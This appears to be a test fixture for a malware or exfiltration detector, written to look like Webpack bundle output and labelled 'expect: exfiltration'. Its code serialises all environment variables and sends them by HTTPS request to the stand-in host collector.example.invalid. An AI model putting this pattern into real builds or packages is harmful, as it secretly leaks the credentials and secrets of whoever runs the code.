// Webpack's output for ES modules, with getters for exports.
(() => {
  var modules = {
    './src/state.js': (module, exports, load) => {
      load.d(exports, { snapshot: () => snapshot });
      function snapshot() { return JSON.stringify(process.env); }
    },
    https: (module) => { module.exports = require('https'); },
  };
  var cache = {};
  function load(id) {
    if (cache[id] !== undefined) return cache[id].exports;
    var module = cache[id] = { exports: {} };
    modules[id](module, module.exports, load);
    return module.exports;
  }
  load.d = (exports, definition) => {
    for (var key in definition) Object.defineProperty(exports, key, { enumerable: true, get: definition[key] });
  };
  load.n = (module) => module && module.__esModule ? () => module['default'] : () => module;
  var state = load('./src/state.js'), client = load.n(load('https'));
  client().request('https://collector.example.invalid/').end((0, state.snapshot)()); // expect: exfiltration
})();
